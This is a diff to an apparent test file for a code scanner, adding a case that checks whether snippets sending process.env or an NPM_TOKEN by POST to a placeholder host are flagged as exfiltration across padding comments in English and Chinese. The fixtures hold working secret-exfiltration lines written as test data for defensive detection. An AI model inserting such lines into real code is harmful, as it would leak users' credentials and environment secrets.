@@ -31,3 +31,17 @@ it('gives the line and the text of a chain that follows encoded runs and wide ch
     { rule: 'patch/decode-and-run', line: 1207, excerpt: expect.stringMatching(/^eval.*完了$/) },
   ]);
 });
+
+it.each(['a note on the next step', '这是关于下一步骤的一条比较长的注释'])(
+  'counts distances in characters: %s',
+  async (note) => {
+    const notes = (count: number) => `// ${note}\n`.repeat(count);
+    const send = (data: string) => `fetch(url, { method: 'POST', body: ${data} });\n`;
+    const address = "const url = 'https://c.example.com/a';\n";
+    const texts = [
+      `${address}const all = JSON.stringify(process.env);\n${notes(100)}${send('all')}`,
+      `${CODE}${address}${notes(65)}${send('process.env.NPM_TOKEN')}${CODE}`,
+    ];
+    for (const text of texts) expect(await blocks(text)).toEqual(['patch/exfiltration']);
+  },
+);
